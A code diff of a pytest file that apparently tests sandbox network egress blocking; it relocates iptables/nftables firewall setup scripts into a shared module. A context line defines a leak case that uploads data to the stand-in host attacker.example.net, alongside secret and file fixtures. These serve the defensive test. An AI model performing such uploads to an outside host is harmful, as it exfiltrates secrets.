@@ -6,7 +6,18 @@ import pytest
 from background import service
 from bench import network
 from rig.agent import KILLED
-from rig.egress_cases import ATTACKER, CASES, CURL, FETCH, FILES, SECRET, allow, send, upload
+from rig.egress_cases import (
+    ATTACKER,
+    CASES,
+    CURL,
+    FETCH,
+    FILES,
+    FIREWALLS,
+    SECRET,
+    allow,
+    send,
+    upload,
+)
 from rig.internet import ECHO, GREETING, HOST, HOST6, LARGE, RESOLVER, WEB, WEB6
 
 LEAK = upload("https://attacker.example.net")
@@ -154,28 +165,6 @@ def test_a_server_on_the_sandboxs_own_loopback_works(run, runtime, machine, work
     script = "busybox httpd -p 8000 && curl -sS http://localhost:8000/"
 
     assert run("", "sh", "-c", script).check().stdout == GREETING
-
-
-FIREWALLS = {
-    "docker": """
-        for iptables in iptables-nft ip6tables-nft; do
-            $iptables -N DOCKER-USER
-            $iptables -A FORWARD -j DOCKER-USER
-            $iptables -A FORWARD -o docker0 -m conntrack --ctstate RELATED,ESTABLISHED -j ACCEPT
-            $iptables -A FORWARD -i docker0 -j ACCEPT
-            $iptables -P FORWARD DROP
-        done
-    """,
-    "nftables": """nft -f - <<END
-        table inet firewall {
-            chain input {
-                type filter hook input priority 0; policy drop
-                ct state established,related accept
-                icmpv6 type { nd-neighbor-solicit, nd-neighbor-advert } accept
-            }
-            chain forward { type filter hook forward priority 0; policy drop; }
-        }\nEND""",
-}
 
 
 @pytest.fixture(params=FIREWALLS)
